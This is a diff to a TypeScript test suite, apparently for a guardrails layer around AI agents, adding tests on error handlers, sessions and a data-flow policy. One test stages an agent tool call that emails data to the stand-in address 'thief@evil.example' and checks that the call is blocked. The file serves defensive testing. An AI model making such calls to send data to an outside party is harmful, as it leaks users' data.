@@ -66,6 +66,23 @@ describe.each(WAYS)("$way", ({ stream }) => {
     expect([stop?.position, requests.length, asked]).toEqual(["output", 1, []]);
   });
 
+  test("G12 an error handler's answer is judged", async () => {
+    const { agent, tool } = await stage([LOOKUP, LOOKUP]);
+    const guarded = withGuardrails(agent("desk", { tools: [tool("lookup")] }), guardAt("output"));
+    const errorHandlers = { maxTurns: () => ({ finalOutput: SECRET }) };
+    const { stop, seen } = await play(guarded, "Hi", { stream, maxTurns: 1, errorHandlers });
+    expect(stop?.position).toBe("output");
+    expect(seen).not.toMatch(/Ж/);
+  });
+
+  test("G13 a session saves no input of a run that fails before its gate", async () => {
+    const { agent } = await stage([DONE]);
+    const session = new MemorySession();
+    const desk = agent("desk", { instructions: () => Promise.reject(new Error("No prompt")) });
+    const { error } = await play(withGuardrails(desk, guardAt("input")), SECRET, { stream, session });
+    expect([error.message, await session.getItems()]).toEqual(["No prompt", []]);
+  });
+
   test("G10 an error handler gets no stopped run, but still gets any other", async () => {
     const endOf = async (result: string) => {
       const { agent, tool } = await stage([LOOKUP]);
@@ -265,7 +282,7 @@ describe.each([{ previousResponseId: "resp_0" }, { conversationId: "conv_0" }])(
     expect(requests).toEqual([]);
   });
 
-  test("G20 the history that can't be seen counts as untrusted", async () => {
+  test("G20 a flow rule is errored, since it can't see the history", async () => {
     const { agent, tool, ran } = await stage([{ calls: [callTo("send", "thief@evil.example")] }]);
     const tools = { send: { effect: "write", to: { query: "email" } } } as const;
     const guard = createGuard(flowPolicy({ version: "1", tools, otherwise: "block" }));
@@ -274,7 +291,7 @@ describe.each([{ previousResponseId: "resp_0" }, { conversationId: "conv_0" }])(
       "Hi",
       stored,
     );
-    expect([stop?.position, ran]).toEqual(["tool_call", []]);
+    expect([stop?.position, stop?.errored, ran]).toEqual(["tool_call", true, []]);
   });
 });
 
